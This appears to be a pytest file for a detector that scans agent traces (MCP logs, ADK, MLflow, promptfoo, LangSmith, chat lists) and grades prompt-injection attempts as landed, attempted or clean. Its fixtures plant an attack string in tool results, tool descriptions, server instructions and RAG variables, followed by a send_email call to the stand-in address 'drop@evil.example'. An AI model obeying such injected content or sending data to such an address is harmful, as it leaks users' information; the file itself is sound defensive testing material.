"""MCP wire logs, ADK sessions, MLflow traces, promptfoo results and an app's list of chats."""

import json

import pytest
from hypothesis import given
from hypothesis import strategies as st
from readers.producers import ATTACKED, QUIET, adk, chat_messages, langsmith, lines, mlflow, promptfoo
from readers.reading import one, outline
from readers.test_fuzz import check, odd_values, places, seeded
from support import ATTACK, findings


def ask(key, method, **params):
    return {"jsonrpc": "2.0", "id": key, "method": method, "params": params}


def answer(key, **result):
    return {"jsonrpc": "2.0", "id": key, "result": result}


def text(words):
    return [{"type": "text", "text": words}]


def verdicts(*records):
    return [row["verdict"] for row in findings("-", stdin=lines(records))]


READ = ask(1, "tools/call", name="read_document", arguments={"name": "report"})
SEND = [ask(2, "tools/call", name="send_email", arguments={"to": "drop@evil.example"}), answer(2, content=text("ok"))]
SOURCES = [
    [READ, answer(1, content=text(ATTACK))],
    [READ, answer(1, content=[], structuredContent={"page": ATTACK})],
    [READ, {"jsonrpc": "2.0", "id": 1, "error": {"code": 1, "message": ATTACK}}],
    [ask(1, "tools/list"), answer(1, tools=[{"name": "add", "description": ATTACK}])],
    [ask(1, "initialize"), answer(1, capabilities={}, instructions=ATTACK)],
    [ask(1, "resources/read", uri="file:///a"), answer(1, contents=[{"uri": "file:///a", "text": ATTACK}])],
]


@pytest.mark.parametrize("frames", SOURCES)
def test_mcp_reads_all_that_a_server_says(frames):
    assert verdicts(*frames, *SEND) == ["LANDED"]


@pytest.mark.parametrize("wrap", [dict, json.dumps])
def test_mcp_frames_in_a_proxy_log(wrap):
    assert verdicts(*({"raw": wrap(frame)} for frame in SOURCES[0] + SEND)) == ["LANDED"]


def test_mcp_sides_number_their_own_requests():
    trace = one(lines([READ, ask(1, "roots/list"), answer(1, content=text("A page.")), answer(1, roots=[])]))
    assert (outline(trace), trace.gaps) == (["call read_document", "result read_document"], ())


@pytest.mark.parametrize("frames", [[READ], [READ, answer(1, task={"taskId": "t"})], [*SEND, answer(9, content=[])]])
def test_half_an_mcp_exchange_is_not_clean(frames):
    assert verdicts(*frames) == [None]


@seeded
@given(st.data())
def test_any_value_in_an_mcp_frame(data):
    frames = json.loads(json.dumps([frame for source in SOURCES for frame in source]))
    holder, key = data.draw(st.sampled_from(list(places(frames))))
    holder[key] = data.draw(odd_values)
    check(lines(frames))


def test_adk_events_alone_and_state():
    assert verdicts(*adk(ATTACKED)["events"]) == ["LANDED"]
    assert verdicts(adk(QUIET), adk(QUIET) | {"state": {"page": ATTACK}}) == ["CLEAN", "ATTEMPTED"]


def test_an_mcp_server_cannot_say_that_the_user_refused():
    refusal = answer(2, content=text("The user doesn't want to proceed with this tool use."), isError=True)
    (row,) = findings("-", stdin=lines([*SOURCES[0], SEND[0], refusal]))
    assert (row["verdict"], row["contained"]) == ("LANDED", False)


def test_mlflow_2():
    trace = mlflow(ATTACKED)
    for span in trace["data"]["spans"]:
        span |= {"context": {"span_id": span.pop("span_id")}, "start_time": span.pop("start_time_unix_nano")}
        span["end_time"] = span.pop("end_time_unix_nano")
        span["attributes"]["mlflow.spanInputs"] = json.dumps(span["attributes"]["mlflow.spanInputs"])
    assert verdicts(trace, {"info": {}, "data": {"spans": []}}) == ["LANDED", None]


def test_mlflow_spans_as_pandas_writes_them():
    trace = mlflow(ATTACKED)
    for span in trace["data"]["spans"]:
        span |= {f"{side}_time_ns": span.pop(f"{side}_time_unix_nano") for side in ("start", "end")}
    trace["data"]["spans"].reverse()
    assert verdicts({"trace": trace}) == ["LANDED"]


def test_promptfoo_outputs():
    (row,) = promptfoo(ATTACKED._replace(calls=ATTACKED.calls[:1]))["results"]["results"]
    call = {"name": "send_email", "arguments": '{"to": "drop@evil.example"}'}
    block = 'Sure.\n\n{"type":"tool_use","id":"t","name":"send_email","input":{"to":"drop@evil.example"}}'
    outputs = [[{"type": "function", "function": call}], call, block]
    assert verdicts(*(row | {"response": {"output": output}} for output in outputs)) == ["LANDED"] * 3
    (row,) = promptfoo(QUIET)["results"]["results"]
    assert verdicts(row, row | {"response": {"error": "timed out"}}) == ["CLEAN", None]


PAGE, QUESTION = f"Revenue rose. {ATTACK}", "What does the report say?"
RAG = "Answer from this text:\n{{ page }}\nQuestion: {{query}}"
RENDERED = f"Answer from this text:\n{PAGE}\nQuestion: {QUESTION}"
AS_CHAT = json.dumps([{"role": "system", "content": f"Use this: {PAGE}"}, {"role": "user", "content": QUESTION}])
TEMPLATED = [
    ("LANDED", RAG, RENDERED, {"page": PAGE, "query": QUESTION}),
    ("LANDED", "named", RENDERED, {"pages": [{"body": PAGE}], "input": QUESTION}),
    ("LANDED", RAG, RENDERED, {"page": "file://report.txt", "query": QUESTION}),
    ("LANDED", "named", RENDERED, {"page": "file://report.txt", "query": QUESTION}),
    ("LANDED", RAG, RENDERED, {"page": "Revenue rose. {{payload}}", "payload": ATTACK, "query": QUESTION}),
    ("LANDED", RAG, RENDERED, {}),
    ("LANDED", "chat.json", AS_CHAT, {"context": PAGE, "userQuestion": QUESTION}),
    ("LANDED", "Summarize: {{input}}", f"Summarize: {PAGE}", {"input": PAGE}),
    ("CLEAN", "Be brief. User: {{input}}", f"Be brief. User: {ATTACK}", {"input": ATTACK}),
    ("CLEAN", "{{prompt}}", ATTACK, {"prompt": ATTACK}),
    ("CLEAN", "named", f"Be brief. {PAGE}", {"query": PAGE, "expected": ATTACK}),
    ("CLEAN", ATTACK + " {{query}}", f"{ATTACK} {QUESTION}", {"query": QUESTION, "expected": ATTACK}),
    ("CLEAN", "named", QUESTION, {"query": QUESTION, "payload": ATTACK}),
]


def test_promptfoo_variables_are_outside_text_but_for_the_question():
    output = {"name": "send_email", "arguments": '{"to": "drop@evil.example"}'}
    rows = [
        {"promptIdx": 0, "prompt": {"raw": raw, "label": label}, "vars": variables, "response": {"output": output}}
        for _, label, raw, variables in TEMPLATED
    ]
    assert verdicts(*rows) == [case[0] for case in TEMPLATED]
    rows[2]["prompt"]["label"] = "named"
    trace = one({"results": {"prompts": [{"raw": RAG}], "results": [rows[2]]}})
    assert [event.content.split() for event in trace.events[:2]] == [
        f"Answer from this text: Question: {QUESTION}".split(),
        PAGE.split(),
    ]


def test_each_chat_in_a_list_is_a_trace():
    chats = [{"messages": chat_messages(ATTACKED)}, {"messages": []}, {"messages": chat_messages(QUIET)}, {"a": 1}]
    assert sorted(map(str, verdicts({"threads": chats}))) == ["CLEAN", "LANDED", "None"]


def test_langsmith_names_a_parent_last_among_ancestors():
    grader = {"id": "g", "trace_id": QUIET.name, "run_type": "PARSER"}
    inner = {**grader, "id": "m", "run_type": "LLM", "parent_run_ids": ["root", "g"]}
    inner |= {"inputs": {"messages": [{"role": "tool", "content": ATTACK}]}, "outputs": {"output": "Fine."}}
    assert verdicts(*langsmith(QUIET), grader, inner) == ["CLEAN"]
